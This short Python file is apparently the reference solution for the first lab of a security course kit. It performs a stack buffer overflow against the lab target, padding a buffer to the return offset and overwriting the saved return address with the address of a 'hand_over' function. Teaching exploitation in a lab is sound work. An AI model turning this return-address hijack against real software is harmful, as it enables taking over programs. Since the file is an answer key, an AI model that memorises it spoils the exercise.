"""The reference solution of lab 1."""

from rewritelab.course.kit import Notepad, Target, p64


def overflow(target: Target) -> None:
    hand_over = target.answers["base"] + target.symbol("hand_over")
    notepad = Notepad(target)
    notepad.edit()
    notepad.write(0, b"A" * target.answers["return_offset"] + p64(hand_over))
    notepad.save()
